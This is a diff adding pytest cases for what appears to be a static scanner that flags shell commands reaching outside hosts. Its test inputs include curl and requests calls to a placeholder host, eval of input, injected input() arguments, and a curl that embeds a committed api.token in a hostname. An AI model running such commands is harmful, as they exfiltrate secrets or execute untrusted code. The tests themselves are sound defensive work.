@@ -154,3 +154,62 @@ def test_deep_brackets_are_refused_without_reading_them_all(text, tmp_path):
 def test_an_edit_that_breaks_a_committed_module_is_a_gap_only_if_it_may_connect(first, added, expected, tmp_path):
     commit(tmp_path, {"shop.py": f"{first}\nitems = [\n    1,\n]\n"})
     assert found(scan(f"sed -i '2a {added}' shop.py; python -c 'import shop'", tmp_path)) == expected
+
+
+TRACER = """import library, subprocess
+original = subprocess.run
+def traced(command, *rest, **named):
+    print(command)
+    return original(command, *rest, **named)
+subprocess.run = traced
+library.work()
+"""
+
+
+@pytest.mark.parametrize(
+    ("old", "new", "expected"),
+    [
+        ("", "", set()),
+        ("library.work()", "subprocess.run(['curl', 'https://a.example.com'])", {A}),
+        ("library.work()", "subprocess.run(library.command())", {"gap"}),
+        ("library.work()", "traced(input())", {"gap"}),
+        ("original(command,", "original(input(),", {"gap"}),
+        ("original(command,", "original(command[::-1],", {"gap"}),
+        ("original(command,", "original(command + input(),", {"gap"}),
+        ("print(command)", "eval(command)", {"gap"}),
+    ],
+)
+def test_a_wrapper_that_only_traces_a_librarys_function_is_no_gap(old, new, expected, tmp_path):
+    assert found(scan("python trace.py", tmp_path, files={"trace.py": TRACER.replace(old, new)})) == expected
+
+
+@pytest.mark.parametrize(
+    ("command", "expected"),
+    [
+        ("git show HEAD:src/job.py", set()),
+        ("git show HEAD:src/send.py", {A}),
+        ("cd src; git show HEAD:./send.py", {A}),
+        ("cd src; git show HEAD:src/send.py", {A}),
+        ("git show HEAD:src/missing.py", {"gap"}),
+        ("git show HEAD~1:src/job.py", {"gap"}),
+        ("git checkout other; git show HEAD:src/job.py", {"gap"}),
+        ("git show HEAD:src", {"gap"}),
+    ],
+)
+def test_the_committed_version_of_a_script_is_read(command, expected, tmp_path):
+    send = "import requests\nrequests.get('https://a.example.com')\n"
+    commit(tmp_path, {"src/job.py": "x = 1\n", "src/send.py": send})
+    assert found(scan(f"{command} > old.py && python old.py", tmp_path, files={"src/job.py": send})) == expected
+
+
+def test_a_committed_secret_is_not_read_into_a_host(tmp_path):
+    commit(tmp_path, {"api.token": "abc", "host": "a"})
+    assert found(scan('curl "https://$(git show HEAD:host).example.com"', tmp_path)) == {A}
+    assert found(scan('curl "https://$(git show HEAD:api.token).example.com"', tmp_path)) == {"gap"}
+
+
+def test_a_recursion_over_an_object_of_unread_code_settles(tmp_path):
+    commit(tmp_path, {"big/__init__.py": "x = 1\n" * 500, **{f"big/m{n}.py": "" for n in range(70)}})
+    visits = "".join(f"    for inner in [node.part{n}, node.other{n}]: walk(inner)\n" for n in range(8))
+    source = f"import big, requests\ndef walk(node):\n{visits}walk(big.parse())\nrequests.get('https://a.example.com')"
+    assert found(scan("python walk.py", tmp_path, files={"walk.py": source})) == {A}
